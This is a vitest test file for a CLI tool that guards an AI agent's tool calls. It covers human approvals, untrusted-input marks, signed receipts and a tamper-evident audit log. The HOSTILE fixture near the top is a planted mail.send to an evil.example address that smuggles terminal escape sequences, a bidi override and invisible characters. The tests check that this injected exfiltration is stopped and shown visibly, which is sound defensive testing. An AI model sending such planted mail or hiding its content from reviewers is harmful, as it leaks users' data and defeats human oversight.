import { mkdirSync, readdirSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import Database from "better-sqlite3";
import { describe, expect, test } from "vitest";
import { canonical, sha256 } from "../src/core/base/digest.js";
import { guarded } from "./support/guarded.js";
import { lacks } from "./support/programs.js";
import { CHECKOUT, project, run, scratch } from "./support/project.js";

const HOSTILE = { to: "eve@evil.example\u001b[2J\r\u009b", body: "a\u202eb\u{e0041}\n  Private   nothing" };

async function holding() {
  const world = await guarded();
  await world.call("mail.read");
  return { ...world, held: await world.call("mail.send", HOSTILE) };
}

test("the demo lets the honest mail go, stops the planted one, and leaves nothing behind", async () => {
  const { cli, env, root } = project();
  const { code, stdout } = await cli(["demo"], { env: { ...env, TMPDIR: root } });
  expect(code).toBe(0);
  expect(stdout).toMatch(/allowed {2}mail.send.*STOPPED {2}mail.send.*exfiltration.*Receipt for run/s);
  expect(stdout).toContain("The mail server sent mail to: office@acme.example.");
  expect(readdirSync(root)).toEqual(["project"]);
});

test("a failure is one line and a hint, with exit code 2", async () => {
  const { cli } = project();
  for (const args of [
    ["mcp", "--agent", "x"],
    ["runs", "show", "x"],
    ["approvals", "deny", "x"],
    ["runs", "--what"],
  ]) {
    expect(await cli(args)).toEqual({
      code: 2,
      stdout: "",
      stderr: expect.stringMatching(/^error: .+\nhint: .+\n$/),
    });
  }
});

test("a card shows the whole call, with control and invisible characters made visible", async () => {
  const { cli, json, held } = await holding();
  const outputs = await Promise.all(
    [
      ["approvals", "list"],
      ["approvals", "list", "--json"],
      ["runs", "show", "last"],
      ["receipt", "last"],
      ["audit", "export"],
    ].map((args) => cli(args)),
  );
  for (const { stdout } of outputs) expect(stdout).toMatch(/^[ -~\n]*eve@evil[ -~\n]*$/);
  expect(outputs[0].stdout).toContain(String.raw`"a\u202eb\udb40\udc41\n  Private   nothing"`);
  expect(outputs[0].stdout).toMatch(
    /Goes to {3}.*mail.example.*Has read {2}mail.read \(untrusted\)\n {2}Private {3}mail.read\n/s,
  );
  expect(await json(["approvals", "list"])).toMatchObject([{ id: held.approval, args: HOSTILE }]);
});

test("what only a person may do is refused without a terminal, even with y on standard input", async () => {
  const { cli, held, guard } = await holding();
  for (const args of [
    ["approvals", "approve", held.approval],
    ["sessions", "new"],
    ["runs", "new"],
  ]) {
    expect(await cli(args, { input: "y\n" })).toMatchObject({
      code: 2,
      stderr: expect.stringContaining("terminal"),
    });
  }
  expect((await guard.call({ approval: held.approval })).kind).toBe("waiting");
});

describe.skipIf(lacks("script"))("on a terminal", () => {
  test("approving takes a yes, and always shows its permit first", async () => {
    const { terminal, held, guard, read } = await holding();
    expect((await terminal(["approvals", "approve", held.approval], "")).code).toBe(1);
    expect((await guard.call({ approval: held.approval })).kind).toBe("waiting");
    expect((await terminal(["approvals", "approve", held.approval, "--scope", "always"])).stdout).toMatch(
      /may_carry.*y\/N.*Approved/s,
    );
    expect((await guard.call({ approval: held.approval })).kind).toBe("done");
    expect(read("agents/helper.yaml")).toContain("one_of");
  });

  test("watch asks about what waits", async () => {
    const { held, guard, env, folder } = await holding();
    const command = `timeout --foreground 4 ${process.execPath} ${CHECKOUT}dist/cli/main.js approvals watch`;
    await run("script", ["-qec", command, "/dev/null"], {
      cwd: folder,
      env,
      reply: { after: /Enter skips/, text: "planted\n" },
    });
    expect(await guard.call({ approval: held.approval })).toMatchObject({ why: "denied" });
  });

  test("sessions new clears the marks once the person confirms", async () => {
    const { terminal, json } = await holding();
    await terminal(["sessions", "new"], "n");
    expect(await json(["sessions", "list"])).toMatchObject([{ marks: { untrusted: ["mail.read"] } }]);
    await terminal(["sessions", "new"]);
    expect(await json(["sessions", "list"])).toEqual([]);
  });
});

test("a receipt verifies on another machine with the signer's key alone", async () => {
  const { cli, json } = await holding();
  const input = (await cli(["receipt", (await json(["runs", "list"]))[0].id, "--json"])).stdout;
  const { key } = await json(["receipt", "key"]);
  const elsewhere = project();
  const codes = [
    await cli(["receipt", "verify"], { input }),
    await elsewhere.cli(["receipt", "verify", `--key=${key}`], { input }),
    await elsewhere.cli(["receipt", "verify"], { input }),
    await cli(["receipt", "verify"], { input: input.replace("exfiltration", "ask_first") }),
  ].map(({ code }) => code);
  expect(codes).toEqual([0, 0, 1, 1]);
});

test("an export can be checked with SHA-256 and RFC 8785 alone, and audit verify exits 1 on a change", async () => {
  const { cli, home } = await holding();
  let head = "0".repeat(64);
  const lines = (await cli(["audit", "export"])).stdout.trim().split("\n");
  for (const { hash, ...record } of lines.map((line) => JSON.parse(line))) {
    head = sha256(head + canonical(record));
    expect(hash).toBe(head);
  }
  expect(lines).toHaveLength(4);
  expect((await cli(["audit", "verify"])).code).toBe(0);
  new Database(join(home, "ledger.db")).exec("delete from records where seq = 2").close();
  expect((await cli(["audit", "verify"])).code).toBe(1);
});

test.each([
  ["core", 'import type { X } from "../config/x.js";'],
  ["store", 'import { x } from "../doors/x.js";'],
  ["tools", 'const x = await import("../host/x.js");'],
  ["core/gate", 'import {\n  x,\n} from "node:fs";'],
  ["core/gate", "export const x = Date.now();"],
  ["doors", 'import type { X } from "./a.js";'],
])("the import check fails on this in %s: %s", async (layer, source) => {
  const root = scratch();
  mkdirSync(join(root, layer), { recursive: true });
  writeFileSync(join(root, layer, "a.ts"), source);
  expect((await run(process.execPath, [join(CHECKOUT, "scripts/check-imports.js"), root])).code).toBe(1);
});

test("what is not there is said to be missing, with the fix that applies", async () => {
  const here = project({ "mastbound.yaml": "pages: { root: stie }" });
  const answers = await Promise.all([
    here.cli(["files", "marks", "typo.txt"]),
    here.cli(["pages", "list"]),
    here.cli(["receipt", "last"]),
  ]);
  expect(answers).toMatchObject([
    { code: 2, stderr: expect.stringContaining("no file or folder typo.txt") },
    { code: 2, stderr: expect.stringContaining("create it") },
    { code: 2, stderr: expect.stringContaining("no run yet") },
  ]);
});

test.each([
  [["undo", "last"], 2, "no run has a checkpoint"],
  [["files", "changes"], 0, "Nothing that a marked session changed"],
])("%j answers before there is a state folder", async (words, code, says) => {
  const result = await project({ "mastbound.yaml": "" }).cli(words);
  expect([result.code, result.stdout + result.stderr]).toEqual([code, expect.stringContaining(says)]);
});

test("in a project's subfolder, the fix is to go up, and not to make a second project", async () => {
  const { cli, folder } = project({ "mastbound.yaml": "", "src/deep/a.js": "" });
  for (const words of [["doctor"], ["agent", "check"], ["hooks", "install", "codex"]]) {
    const { stdout, stderr } = await cli(words, { cwd: join(folder, "src/deep") });
    expect(stdout + stderr).toContain(`There is one in ${folder}. Run this command there`);
  }
});

test("in a project, `last` is never another project's run", async () => {
  const { env, root, json } = await holding();
  const other = project({ "mastbound.yaml": "" });
  for (const words of [
    ["receipt"],
    ["runs", "show"],
    ["audit", "export", "--run"],
    ["agent", "transcript", "--delete"],
  ]) {
    expect(await other.cli([...words, "last"], { env })).toMatchObject({
      code: 2,
      stderr: expect.stringContaining(`no run yet of ${other.config}`),
    });
  }
  const { id } = await json(["runs", "show", "last"]);
  expect(await json(["runs", "show", "last"], { cwd: root })).toMatchObject({ id });
  expect(await other.json(["runs", "show", id], { env })).toMatchObject({ id });
});
